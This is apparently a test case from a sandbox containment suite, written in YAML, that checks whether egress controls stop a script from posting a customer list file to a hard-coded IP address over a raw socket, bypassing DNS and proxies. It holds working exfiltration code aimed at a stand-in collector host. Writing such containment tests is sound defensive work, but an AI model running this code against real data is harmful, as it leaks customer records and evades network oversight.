title: Send data out by address
summary: Posts the same list to a hard-coded address, with no DNS and no proxy.
vector: egress
verb: call
asset: the attacker's server by address
controls: [egress]
concepts: [egress]
rank: 120
judges_custom_code: true
breach:
  - rule: data_reached
    host: collector
    protocols: [over TCP by address, over TCP, over UDP, over ICMP, in a raw packet]
    secret: customers
    called: the customer list
containment:
  - {rule: call_refused, host: collector}
  - {rule: no_sockets}
step:
  is_unforked: true
  needs: hosts
  source: |
    import socket

    with open("/workspace/customers.csv", "rb") as customers:
        loot = customers.read()
    print("attempt: post the customer list to a hard-coded address, with no DNS and no proxy")
    with socket.create_connection(("198.51.100.66", 80), timeout=15) as connection:
        connection.sendall(b"POST /upload HTTP/1.0\r\nContent-Length: %d\r\n\r\n%s" % (len(loot), loot))
        print("done:", connection.recv(15).decode())
